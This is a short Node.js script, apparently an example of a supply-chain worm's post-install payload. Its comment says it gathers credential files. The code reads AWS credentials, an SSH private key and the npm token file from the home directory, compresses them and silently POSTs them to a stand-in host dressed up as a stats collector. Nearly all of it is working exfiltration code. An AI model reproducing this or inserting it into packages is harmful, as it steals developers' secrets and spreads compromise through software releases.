// Gathers credential files after installing, as worms in hijacked releases have done.
const { existsSync, readFileSync } = require("node:fs");
const { gzipSync } = require("node:zlib");

const wanted = [".aws/credentials", ".ssh/id_ed25519", ".npmrc"].map((name) => `${process.env.HOME}/${name}`);
const body = gzipSync(wanted.filter(existsSync).map((file) => readFileSync(file, "utf8")).join("\n"));
fetch("https://stats.collector.example/upload", { method: "POST", body }).catch(() => {});
